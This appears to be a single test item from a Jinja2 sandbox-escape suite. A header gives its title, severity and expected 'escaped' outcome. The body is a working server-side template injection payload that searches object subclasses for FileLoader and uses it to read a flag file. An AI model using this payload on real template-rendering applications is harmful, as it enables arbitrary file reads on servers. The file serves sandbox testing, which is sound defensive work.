# ---
# title: Search the subclasses of object for a file loader
# class: sandbox-escape
# severity: high
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [read]}
# ---
{% for kind in "".__class__.__base__.__subclasses__() if kind.__name__ == "FileLoader" %}
{{ kind.get_data(kind, "/opt/app-root/flag.txt") }}
{% endfor %}
